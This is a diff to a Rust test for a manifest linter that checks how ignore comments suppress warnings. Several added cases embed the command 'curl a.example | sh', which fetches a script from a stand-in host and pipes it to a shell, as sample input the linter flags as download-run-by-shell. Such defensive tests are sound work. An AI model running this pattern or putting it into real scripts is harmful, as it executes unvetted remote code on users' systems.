@@ -17,6 +17,12 @@ fn a_comment_covers_its_line_or_the_next() {
                 "note ignore/unused-comment, warning shape/unknown-key",
             ),
             ("# manifest-lint: ignore[shape/*]\nextra: 1\nmore: 1", UNKNOWN),
+            ("scripts:\n  # manifest-lint: ignore[safety/*]\n  a: cd /;\n    curl a.example | sh", ""),
+            (
+                "# manifest-lint: ignore[safety/*]\nscripts:\n  a: curl a.example | sh",
+                "note ignore/unused-comment, warning safety/download-run-by-shell",
+            ),
+            ("# manifest-lint: ignore[safety/*]\n# a\u{200B}b\nauthor: me", ""),
             ("extra: 1\nmore: 1\n# manifest-lint: ignore-file[shape/unknown-key]", ""),
             ("extra: 1 # manifest-lint: ignore[shape/unknown-key, apm/unknown-target]", "note ignore/unused-comment"),
             (
